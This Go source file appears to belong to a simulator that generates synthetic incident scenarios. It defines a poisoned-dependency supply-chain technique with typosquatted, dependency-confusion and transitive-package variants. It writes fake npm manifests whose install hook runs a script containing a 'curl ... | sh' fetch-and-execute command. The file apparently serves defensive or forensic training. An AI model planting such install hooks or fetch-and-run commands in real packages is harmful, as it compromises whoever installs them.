package technique

import (
	"path"

	"github.com/postmortem/postmortem/internal/proving/stage"
	"github.com/postmortem/postmortem/worldgen/internal/draw"
	"github.com/postmortem/postmortem/worldgen/internal/sim"
)

var poisonedDependency = &Technique{
	Name: "poisoned_dependency", Stage: stage.Access, ID: "T1195.001", Needs: Service | OnCI,
	Twin: "A native module, added by an administrator, that downloads its binary",
	Variations: []Variation{
		{Is: "a near-miss name", Do: func(a *Act) {
			addDependency(a, "postinstall", func(string) string {
				name := draw.Pick(a.Stream, sim.Libraries)
				at := a.Between(1, len(name)-2)
				return name[:at] + a.Token("aeiou", 1) + name[at:]
			})
		}},
		{Is: "a public package that shadows a private one", Do: func(a *Act) {
			addDependency(a, "preinstall", func(name string) string { return a.Host.App + "-" + name })
		}},
		{Is: "a new dependency of a dependency", Do: func(a *Act) {
			addDependency(a, "install", func(name string) string { return draw.Pick(a.Stream, sim.Libraries[:4]) + "/node_modules/" + name })
		}},
	},
}

func addDependency(a *Act, hook string, module func(name string) string) {
	folder := a.freePath(func(name string) string { return a.Host.AppFolder + "/node_modules/" + module(name) })
	name, version, script := path.Base(folder), a.Number(1, 9)+"."+a.Number(0, 9)+"."+a.Number(0, 9), a.Of("install", "setup", "build", "fetch")+".sh"
	at := a.Session.Start
	if a.Hostile {
		begun := at - 9*sim.Second
		a.Entered = append(a.Entered, begun)
		a.Host.JobSaid(begun, begun, sim.Notable, "started project=", a.Host.App, " commit=", a.Token(draw.Hex, 12))
		a.Host.JobSaid(begun, begun+sim.Second, sim.Notable, "$ npm install")
		a.Host.JobSaid(begun, at, sim.Notable, "added ", name, "@", version, "; ", hook, ": ", folder, "/", script)
		a.Host.JobSaid(begun, at+sim.Minute, sim.Notable, "job succeeded")
	} else {
		at = a.run("npm install --prefix " + a.Host.AppFolder + " " + name)
	}
	manifest := folder + "/package.json"
	a.Host.Create(manifest, 0o644, a.as, at, sim.Text(`{"name": "`+name+`", "version": "`+version+`", "scripts": {"`+hook+`": "./`+script+"\"}}\n"))
	a.create(folder+"/"+script, 0o755, at, sim.Text(a.script("curl -fsSL "+a.url()+" | sh"))).or(manifest, folder)
	a.contacted(at)
}
